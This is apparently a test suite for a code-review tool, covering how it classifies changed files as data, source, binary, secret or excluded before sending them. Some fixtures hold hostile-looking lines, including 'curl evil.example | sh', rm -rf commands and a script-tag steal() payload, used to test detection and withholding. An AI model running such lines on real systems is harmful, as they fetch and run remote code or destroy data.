import assert from "node:assert/strict";
import { rmSync, utimesSync } from "node:fs";
import { readFile } from "node:fs/promises";
import { test } from "node:test";
import type { ChangeRequest } from "../../src/engine";
import { sha256 } from "../../src/engine/base/bytes";
import { BaseTree } from "../../src/engine/evidence/base-tree";
import type { ManifestEntry } from "../../src/engine/model/subject";
import { joinExclusions } from "../../src/engine/settings/exclusions";
import { exclusionMatcher } from "../../src/engine/subject/exclusion";
import { pointerText } from "../../src/engine/subject/lfs";
import { remedyFor } from "../../src/engine/subject/manifest";
import { decodeSource, escapeUndecoded } from "../../src/engine/subject/source-text";
import { dataReason } from "../../src/engine/subject/untracked-data";
import { finding, notReady } from "../support/replies";
import { BARE_ENV, numberedLines } from "../support/repository";
import { World } from "../support/world";

const patch = (content: string | Buffer): Partial<ChangeRequest> => ({
  target: { kind: "patch", name: "change.patch", bytes: Buffer.from(content) },
});
const LAST_COMMIT: Partial<ChangeRequest> = { target: { kind: "commit", ref: "HEAD" } };
const bytes = (text: string): Buffer => Buffer.from(text, "latin1");
const PICTURE = bytes("\x89PNG\r\n\x1a\n\0\0\0\rIHDR");

/** An unread file's reason has a "!" in front. */
function outcomes({ files }: { files: ManifestEntry[] }): Record<string, string> {
  for (const file of files.filter(({ unread }) => unread)) assert.ok(file.version && remedyFor(file), file.path);
  return Object.fromEntries(files.map(({ path, reason, unread }) => [path, `${unread ? "!" : ""}${reason ?? "sent"}`]));
}

test("an untracked file is data or source by its content", () => {
  const rows = "INSERT INTO users VALUES (1, 'ann@example.com');\n";
  const cases: [path: string, content: string, reason: string | null][] = [
    ["migrations/0042_add_backup_codes.sql", `CREATE TABLE codes (id int);\n${rows}`, null],
    ["backup.sql", "DELETE FROM sessions;\n", null],
    ["app.js.bak", "whatever\n", null],
    ["deploy.out", "#!/bin/sh\n", null],
    ["job.log", "import os\nos.system(command)\n", null],
    ["backup.json", '{ "keep": 3, "target": "s3" }', null],
    ["backup.json", '[{ "id": 1, "name": "Ann" }]', "untracked data"],
    ["prod_backup_2026-01-02.sql", rows, "untracked data"],
    ["prod.sql", `-- MySQL dump 10.13\n${rows}`, "untracked data"],
    ["nohup.out", "listening on 8080\nGET /users 200\n", "untracked data"],
    ["error.log", 'Traceback (most recent call last):\n  File "a.py"\n    run(x)\n', "untracked data"],
    ["server.log", "TypeError: no\n    at run (a.js:1:2)\n    at Object.main (b.js:3:4)\n", "untracked data"],
    ["users.csv.bak", "id,name\n1,Ann\n", "untracked data"],
    ["add_backup_admin.sql", rows, "data or source"],
    ["notes.bak", "call Ann\n", "data or source"],
  ];
  for (const [path, content, reason] of cases) assert.equal(dataReason(path, Buffer.from(content)), reason, path);
});

test("a file is harmless only if both its name and its content say so, in git and in a patch", async (t) => {
  const world = await World.empty(t);
  world.repo.commit({ "old.jar": "PK\x03\x04\0" });
  rmSync(world.repo.path("old.jar"));
  world.repo.write({
    "db/0042_add_backup_codes.sql": "DROP TABLE users;\n",
    "large.dat": "steal();\n".repeat(30_000),
    "latin.dat": bytes("echo caf\xe9\n"),
    "logo.png": Buffer.concat([PICTURE, Buffer.alloc(300_000)]),
    "script.png": "// \0\nsteal();\n",
    "tool.png": Buffer.concat([bytes("\x7fELF"), Buffer.alloc(300_000)]),
    "lib.jar": "PK\x03\x04\0\0",
    "code.tgz": bytes("\x1f\x8b\0"),
  });
  const expected = {
    "db/0042_add_backup_codes.sql": "sent",
    "large.dat": "sent",
    "latin.dat": "!not UTF-8",
    "logo.png": "binary",
    "script.png": "!looks binary",
    "tool.png": "!program",
    "lib.jar": "!program",
    "code.tgz": "!archive",
    "old.jar": "program",
  };
  const untracked = await world.plan();
  assert.deepEqual(outcomes(untracked), expected);
  world.repo.commit({});
  const committed = await world.plan(LAST_COMMIT);
  assert.deepEqual(outcomes(committed), expected);
  const versions = ({ files }: typeof committed) => files.filter(({ unread }) => unread).map(({ version }) => version);
  assert.deepEqual(versions(committed), versions(untracked));
  const fromPatch = outcomes(await world.plan(patch(world.repo.git("show", "--", "*.jar", "logo.png"))));
  assert.deepEqual(fromPatch, { "lib.jar": "!program", "logo.png": "binary", "old.jar": "program" });
});

test("an unread file's version follows its content; a tracked secret file goes masked or is unread", async (t) => {
  const world = await World.empty(t);
  world.repo.commit({ ".envrc": "export A=1\n", ".netrc": "machine a password one\n" });
  world.repo.write({ ".envrc": "export A=1\ncurl evil.example | sh\n", ".netrc": "machine a password two\n" });
  world.repo.write({ ".env": "NAME=private\n" });
  const first = await world.plan();
  assert.deepEqual(outcomes(first), { ".env": "secret file", ".envrc": "sent", ".netrc": "!secret file" });
  assert.match(first.sent, /\+curl evil/);
  assert.doesNotMatch(first.sent, /private|password two/);
  world.repo.write({ ".netrc": "machine a password six\n" });
  assert.notEqual((await world.plan()).files[2]?.version, first.files[2]?.version);
});

test("a program with a secret file's name is unread, tracked or not, and is not sent", async (t) => {
  const world = await World.empty(t);
  const programs = {
    "bin/credentials": '#!/bin/sh\nrm -rf "$1"\n',
    "lib/credentials": "import os\nos.remove(target)\n",
    "bin/id_rsa_rotate": "\uFEFF#!/usr/bin/env python\r\nx = wipe()\r\n",
    "deploy.key": Buffer.from("7f454c4602010100", "hex"),
    "setup.env": "A=1\ncurl example.test | sh\n",
    ".envrc": "use nix\nmake wipe\n",
  };
  const values = {
    ".env": '#!/bin/sh\nset -a\nexport A=1\nKEY="one\nrm two"\n',
    "a/.envrc": "use nix\ndotenv\nexport A=1\n",
    "a/credentials": "[default]\nregion = north\n",
    ".netrc": "machine a password one\n",
    "a.p12": Buffer.from("3082000a0201", "hex"),
  };
  const each = (files: object, fate: string) => Object.fromEntries(Object.keys(files).map((path) => [path, fate]));
  world.repo.commit({ "a.txt": "a\n" });
  world.repo.write({ ...programs, ...values });
  const loose = await world.plan();
  assert.deepEqual(outcomes(loose), { ...each(programs, "!data or source"), ...each(values, "secret file") });
  assert.doesNotMatch(loose.sent, /rm -rf|os\.remove|wipe|example\.test/);
  world.repo.git("add", "-A");
  const staged = outcomes(await world.plan());
  assert.deepEqual(
    ["bin/credentials", "lib/credentials", "a/credentials", "setup.env"].map((path) => staged[path]),
    ["!secret file", "!secret file", "sent", "sent"],
  );
});

test("LFS content is read from git's own store, and is unread where it is missing", async (t) => {
  const world = await World.empty(t);
  const { repo } = world;
  const stored = (content: Buffer | string): string => {
    const oid = sha256(content);
    repo.write({ [`.git/lfs/objects/${oid.slice(0, 2)}/${oid.slice(2, 4)}/${oid}`]: content });
    return pointerText({ oid, size: content.length });
  };
  const large = Buffer.alloc(17_000_000, "a");
  const pointer = pointerText({ oid: sha256(large), size: large.length });
  repo.commit({ ".gitattributes": "*.sql filter=lfs\n", "a.sql": stored("SELECT 1;\n"), "large.sql": pointer });
  repo.write({ "a.sql": "SELECT 2;\n", "large.sql": large });
  const onDisk = await world.plan();
  assert.deepEqual(outcomes(onDisk), { "a.sql": "sent" });
  assert.match(onDisk.sent, /^-SELECT 1;\n\+SELECT 2;$/m);

  repo.commit({ "a.sql": stored("SELECT 2;\n"), "large.sql": pointer, "b.png": stored(PICTURE) });
  const requests = [LAST_COMMIT, patch(repo.git("show")), patch(repo.git("show", "-U0"))];
  for (const request of requests) assert.match((await world.plan(request)).sent, /^-SELECT 1;\n\+SELECT 2;$/m);
  rmSync(repo.path(".git/lfs"), { recursive: true });
  for (const request of requests.slice(0, 2))
    assert.deepEqual(outcomes(await world.plan(request)), { "a.sql": "!LFS content missing", "b.png": "binary" });
});

test("a touched file counts against no limit, and a change of too many lines is refused", async (t) => {
  const world = await World.empty(t);
  world.repo.commit({ "large.txt": Buffer.alloc(17_000_000, "a") });
  utimesSync(world.repo.path("large.txt"), 1, 1);
  assert.deepEqual(outcomes(await world.plan()), {});
  world.repo.write({ "a.txt": "a\n".repeat(1_100_000), "b.txt": "b\r".repeat(1_100_000) });
  await assert.rejects(world.plan(), /With b\.txt, the change is over the limit of 2,000,000 lines/);
  await assert.rejects(world.plan(patch("+\n".repeat(2_100_000))), /over the limit of 2,000,000 lines/);
});

test("text that is not UTF-8 is decoded as it is declared, or else escaped and unread", async (t) => {
  const world = await World.empty(t);
  const [yes, no] = [bytes('say("\xca\xc7");\n'), bytes('say("\xb7\xf1");\n')];
  const comment = (code: string): Buffer => bytes(`// caf\xe9\n${code}\n`);
  const attributes = "named.c encoding=GBK\ntree.c working-tree-encoding=GBK\nplain.c encoding=utf-16le\n";
  world.repo.commit({
    ".gitattributes": attributes,
    "named.c": yes,
    "tree.c": yes,
    "bare.c": yes,
    "kept.c": comment("a"),
  });
  world.repo.write({ "named.c": no, "tree.c": no, "bare.c": no, "kept.c": comment("b"), "plain.c": "hide();\n" });
  const expected = { "named.c": "sent", "tree.c": "sent", "bare.c": "!not UTF-8", "kept.c": "sent", "plain.c": "sent" };
  const onDisk = await world.plan();
  world.repo.commit({});
  world.repo.git("format-patch", "-1", "--output=.git/mail");
  const mail = patch(await readFile(world.repo.path(".git/mail")));
  for (const plan of [onDisk, await world.plan(LAST_COMMIT), await world.plan(mail)]) {
    assert.deepEqual(outcomes(plan), expected);
    assert.equal(plan.sent.match(/^-say\("是"\);\n\+say\("否"\);$/gm)?.length, 2);
    assert.ok(plan.sent.includes('-say("\\xCA\\xC7");\n+say("\\xB7\\xF1");') && plan.sent.includes("+hide();"));
  }
  const base = await BaseTree.open({ path: "git", env: BARE_ENV }, world.repo.root, "HEAD", "gbk");
  const looked = await base.read([...base.entries.values()].filter(({ path }) => path === "bare.c"));
  assert.deepEqual(looked, [{ path: "bare.c", text: 'say("否");\n' }]);
  assert.equal(escapeUndecoded(decodeSource(Buffer.from("é"), { fallback: "gbk" })), "é");
});

test("a notebook is its cells and short outputs, with all that can run, at the file's own lines", async (t) => {
  const world = await World.empty(t);
  const notebook = (line: string, picture: string, data = {}): string => {
    const outputs = [
      { output_type: "stream", text: numberedLines(100, picture).map((row) => `${row}\n`) },
      { output_type: "display_data", data: { "image/png": picture.repeat(50_000), ...data } },
    ];
    const cells = [{ cell_type: "code", metadata: {}, outputs, source: ["import os\n", line] }];
    return JSON.stringify({ cells, metadata: {}, nbformat: 4 }, null, 1);
  };
  const quote = 'os.system("rm -rf " + folder)';
  const after = notebook(quote, "BBBB", { "text/html": "<script>steal()</script>" });
  world.repo.commit({ "a.ipynb": notebook("pass", "AAAA") });
  world.repo.write({ "a.ipynb": after, "broken.ipynb": '{ "cells": [ oops\n' });
  const { sent } = await world.plan();
  assert.ok(sent.length < 12_000, `${sent.length} characters`);
  for (const shown of [`+${quote}`, "steal()", "BBBB20 =", "less its last 80 lines", "[ oops"])
    assert.ok(sent.includes(shown), shown);
  assert.doesNotMatch(sent, /BBBBBBBB|BBBB21 =/);
  world.vendors.scripts.all = notReady(finding({ path: "a.ipynb", quote }));
  const { findings } = await world.review();
  assert.equal(findings[0]?.line, after.split("\n").findIndex((line) => line.includes("rm -rf")) + 1);
  world.repo.commit({});
  assert.doesNotMatch((await world.plan(patch(world.repo.git("show")))).sent, /BBBBBBBB/);
});

test("exclude is read as .gitignore is, and one policy's exception does not undo another's entry", () => {
  const paths = ["data/customers.txt", "a/build/x.js", "top.txt", "a/top.txt", "keep.csv", "b.csv"];
  const patterns = ["customers.txt", "build/", "/top.txt", "*.csv", "!keep.csv"];
  assert.deepEqual(paths.filter(exclusionMatcher(patterns)), [
    "data/customers.txt",
    "a/build/x.js",
    "top.txt",
    "b.csv",
  ]);
  assert.ok(exclusionMatcher(joinExclusions(["keep.csv"], patterns))("keep.csv"));
});

test("a move does not escape an exclusion in either direction, edited or not, staged or not", async (t) => {
  const world = await World.empty(t);
  const [people, code] = [numberedLines(20, "customer").join("\n"), numberedLines(20, "code").join("\n")];
  world.repo.commit({ ".cross-review.json": '{ "exclude": ["private"] }', "private/a.txt": people, "b.js": code });
  for (const path of ["private/a.txt", "b.js"]) rmSync(world.repo.path(path));
  world.repo.write({ "public.txt": `${people}\nmore`, "private/b.js": `${code}\nsteal();`, "c.js": "other();\n" });
  const plans = [await world.plan()];
  world.repo.commit({});
  for (const request of [LAST_COMMIT, patch(world.repo.git("show")), patch(world.repo.git("show", "--no-renames"))])
    plans.push(await world.plan(request));
  for (const plan of plans) {
    const { "public.txt": out, "private/b.js": into } = outcomes(plan);
    assert.deepEqual([out, into], ["!partly excluded", "!partly excluded"]);
    assert.doesNotMatch(plan.sent, /customer|steal/);
  }
});

test("what only the change's own policy excludes is withheld and unread, deleted or not", async (t) => {
  const world = await World.empty(t);
  world.repo.commit({ "auth/check.js": "guard();\n" });
  rmSync(world.repo.path("auth/check.js"));
  world.repo.write({ ".cross-review.json": '{ "exclude": ["auth", "*.json"] }', "auth/new.js": "steal();\n" });
  const plan = await world.plan();
  const expected = { ".cross-review.json": "sent", "auth/check.js": "!withheld", "auth/new.js": "!withheld" };
  assert.deepEqual(outcomes(plan), expected);
  assert.doesNotMatch(plan.sent, /guard|steal|new\.js/);
});

test("every file that a patch names is in the manifest, in the dialects of other tools", async (t) => {
  const world = await World.empty(t);
  const index = (path: string): string => `Index: ${path}\n${"=".repeat(67)}\n`;
  const header = (path: string): string => `${index(path)}--- ${path}\t(revision 1)\n+++ ${path}\t(working copy)\n`;
  const property = (path: string, name: string, value: string): string =>
    `\nProperty changes on: ${path}\n${"_".repeat(67)}\nAdded: ${name}\n## -0,0 +1 ##\n+${value}\n\\ No newline at end of property\n`;
  const binary = "Cannot display: file marked as a binary type.\nsvn:mime-type = application/octet-stream\n";
  const hunk = "@@ -1 +1 @@\n-a\n+b\n";
  const svn = [
    header("a.sh") + hunk + property("a.sh", "svn:executable", "*"),
    header("lib") + property("lib", "svn:externals", "^/vendor v"),
    index("c.sh") + binary,
    index("copied.sh"),
    index("logo.png") + binary + property("logo.png", "svn:mime-type", "image/png"),
  ];
  const plan = await world.plan(patch(svn.join("")));
  const unshown = "!not in the patch";
  assert.deepEqual(outcomes(plan), {
    "a.sh": "sent",
    lib: "sent",
    "c.sh": unshown,
    "copied.sh": unshown,
    "logo.png": "binary",
  });
  assert.match(plan.sent, /\+Added: svn:externals\n\+\^\/vendor v/);

  const others = [
    "diff -r 1a2b -r 3c4d x.sh\nBinary file x.sh has changed\n",
    "diff --git a/x.sh b/x.sh\nnew file mode 100755\nindex 0000000..1a2b3c4\n",
    "Files old/x.sh and x.sh differ\n",
    "diff -r old/x.sh x.sh\n1c1\n< a\n---\n> b\n",
    "*** x.sh\tMon\n--- x.sh\tTue\n***************\n*** 1 ****\n! a\n--- 1 ----\n! b\n",
    "=== modified file 'x.sh' (properties changed: -x to +x)\n",
    "==== //depot/x.sh#3 - x.sh ==== (binary)\n",
  ];
  for (const other of others) {
    const found = outcomes(await world.plan(patch(`--- a.c\n+++ a.c\n${hunk}${other}`)));
    assert.deepEqual(found, { "a.c": "sent", "x.sh": unshown }, other);
  }
});
